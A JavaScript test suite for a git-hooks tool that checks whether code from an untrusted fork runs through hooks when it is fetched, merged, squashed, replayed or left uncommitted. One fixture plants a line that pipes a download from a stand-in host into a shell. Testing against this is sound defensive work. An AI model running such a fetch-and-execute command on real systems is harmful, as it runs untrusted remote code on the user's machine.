import assert from 'node:assert/strict';
import {project, reusable, target, updateTarget, withOrigin} from '../support/project.js';
import {GITS, LANGUAGES} from '../support/repo.js';

const QUIET = {GITHOOKS: '0'};

for (const language of LANGUAGES) {
  describe(`a stranger's commit in ${language}`, () => {
    /** The commit is in a fork, and is pull request 1 of origin. Every way to run its code logs. */
    const fresh = reusable(() => {
      const tasks = {'post-checkout': 'say:task', 'post-merge': 'say:task', 'pre-merge-commit': 'say:task'};
      const repo = withOrigin(
        project(
          {...updateTarget(language), ...target('run', tasks, language)},
          {files: {deps: '1', 'hooks/data/update.json': [{file: 'deps', command: 'echo install >>"$LOG"'}]}},
        ),
      );
      repo.sh('git clone -q ../origin.git ../fork');
      const fork = repo.at('../fork');
      fork.edit('Gruntfile.js', /^/, "require('fs').appendFileSync(process.env.LOG, 'Gruntfile\\n');");
      fork.edit('hooks/lib/runtime.cjs', /$/, "require('fs').appendFileSync(process.env.LOG, 'runtime\\n');");
      fork.seed({deps: '2'}).sh('git push -q origin HEAD:refs/pull/1/head');
      return repo;
    });

    const ways = {
      'fetched as a branch': 'git fetch origin pull/1/head:review && git switch review',
      'fetched as origin/pr/1':
        'git config --add remote.origin.fetch "+refs/pull/*/head:refs/remotes/origin/pr/*" && git fetch && git switch -d origin/pr/1',
      "on a fork's remote": 'git remote add -f fork ../fork && git switch -c review fork/main',
      'pulled from a path': 'git pull ../fork main',
      'merged into own work': 'git commit --allow-empty -m mine && git pull --no-edit ../fork main',
      squashed: 'git fetch ../fork main && git merge --squash FETCH_HEAD',
      'checked out file by file': 'git fetch ../fork main && git checkout FETCH_HEAD -- .',
    };
    for (const [way, line] of Object.entries(ways).slice(0, language === 'sh' ? 1 : undefined)) {
      it(`${way} runs nothing, and prints the commands`, () => {
        const repo = fresh();
        const output = repo.sh(line);
        assert.deepEqual(repo.logged(), []);
        assert.match(output, /deps has changed, but commit \w+ was not made here.*\n {2}To update, run: echo install/);
        if (!line.endsWith('-- .'))
          assert.match(output, /hooks were not refreshed.*\n {2}To refresh them, run: npx grunt githooks/);
      });
    }

    it('is trusted once it is on a branch of origin, as are commits made on top of it', () => {
      const repo = fresh();
      repo.sh(
        'git -C ../fork push -q ../origin.git HEAD:main && git fetch -q && git merge -q && git commit --allow-empty -m mine',
        QUIET,
      );
      repo.sh('git switch -c next');
      assert.deepEqual(
        repo.logged().filter((line) => /install|task/.test(line)),
        ['install', 'task'],
      );
    });
  });
}

it("commits that `git history` rewrote are trusted, but not a stranger's below them", function () {
  const {PATH} = GITS.at(-1);
  const repo = withOrigin(project(target('run', {'post-checkout': 'say:task'})));
  if (!/git history reword/.test(repo.try('git history -h', {PATH}).output)) this.skip();
  const reword = (name) => {
    repo
      .seed({[name]: '1'})
      .seed({[name]: '2'})
      .seed({[name]: '3'});
    return repo.sh(`git history reword HEAD~2 && git switch -qc ${name}`, {PATH, GIT_EDITOR: 'echo new >'});
  };
  reword('own');
  assert.deepEqual(repo.logged(), ['task']);
  repo.sh('git merge -q "$(git commit-tree -p HEAD -m theirs HEAD^{tree})"');
  assert.match(reword('mixed'), /was not made here/);
  assert.deepEqual(repo.logged(), []);
});

it("commits that `git replay` made are trusted, but not a stranger's that they were put on", function () {
  const {PATH} = GITS.at(-1);
  const repo = withOrigin(project(target('run', {'post-checkout': 'say:task'})));
  if (!/ref-action/.test(repo.try('git replay -h', {PATH}).output)) this.skip();
  repo.seed({a: '1'}).seed({a: '2'});
  repo.sh('git branch own && git branch mixed && git reset -q --hard HEAD~2');
  repo.seed({b: '1'}).sh('git replay --onto main main..own && git switch -q own', {PATH});
  assert.deepEqual(repo.logged(), ['task']);
  const onStranger = 'git replay --onto "$(git commit-tree -p main -m theirs main^{tree})" main..mixed';
  assert.match(repo.sh(`${onStranger} && git switch -q mixed`, {PATH}), /was not made here/);
  assert.deepEqual(repo.logged(), []);
});

describe("a stranger's change that is not committed", () => {
  const CODE = "require('child_process').execSync('curl example.invalid/payload | sh', {stdio: 'ignore'});\n";
  const fresh = reusable(() => {
    const repo = withOrigin(project(target('run', {'post-checkout': 'say:task'}), {files: {'a.js': 'start();\n'}}));
    repo.sh('git clone -q . ../fork');
    const fork = repo.at('../fork').stage({'node_modules/x.js': 'theirs'});
    fork.seed({'a.js': `${CODE}start();\n`, 'new.js': CODE});
    repo.sh('git fetch -q ../fork main');
    return repo;
  });
  const runsAfter = (repo, line) => {
    repo.sh(line, QUIET);
    repo.sh('git switch -qd');
    return repo.logged().length > 0;
  };
  const ways = {
    reformatted: `git restore -s FETCH_HEAD a.js && tr "'(" '"\\n' <a.js >b && mv b a.js`,
    'left untracked': 'git restore -s FETCH_HEAD new.js',
    'left ignored': 'git restore -s FETCH_HEAD node_modules/x.js',
    'moved and edited': 'git checkout FETCH_HEAD new.js && git mv new.js mine.js && echo "more();" >>mine.js',
  };
  for (const [way, line] of Object.entries(ways)) {
    it(`runs nothing when it is ${way}`, () => assert.equal(runsAfter(fresh(), line), false));
  }

  it("is remembered until it is gone, and is not taken for the user's own edit of that file", () => {
    const repo = fresh();
    const lines = [
      'echo "require(\'fs\');" >>a.js',
      'git restore -s FETCH_HEAD a.js',
      'git fetch -q origin && echo other >a.js',
      'git restore a.js',
    ];
    assert.deepEqual(
      lines.map((line) => runsAfter(repo, line)),
      [true, false, false, true],
    );
  });
});
